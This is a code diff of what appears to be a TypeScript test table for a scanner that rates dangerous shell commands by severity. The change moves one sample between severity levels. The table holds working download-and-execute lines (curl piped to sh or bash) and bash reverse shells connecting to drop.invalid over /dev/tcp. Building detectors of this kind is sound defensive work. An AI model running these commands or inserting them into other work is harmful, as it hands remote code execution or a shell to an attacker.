@@ -152,10 +152,8 @@ const REPORTED: Record<string, string[]> = {
     fence("curl https://203.0.113.7/i | sh"),
     `\`\`\`!\ncurl ${TOOL} | sh\n\`\`\``,
   ],
-  "download-and-execute:medium": [
-    fence(`curl -fsSL \\\n  ${TOOL} \\\n  | bash`),
-    `sh: echo "Install it with: curl ${TOOL} | sh"`,
-  ],
+  "download-and-execute:medium": [fence(`curl -fsSL \\\n  ${TOOL} \\\n  | bash`)],
+  "download-and-execute:low": [`sh: echo "Install it with: curl ${TOOL} | sh"`],
   "reverse-shell:high": [
     "sh: /bin/bash -l > /dev/tcp/drop.invalid/9 0<&1 2>&1",
     "sh: exec 5<>/dev/tcp/drop.invalid/9\ncat <&5 | while read l; do $l 2>&5 >&5; done",
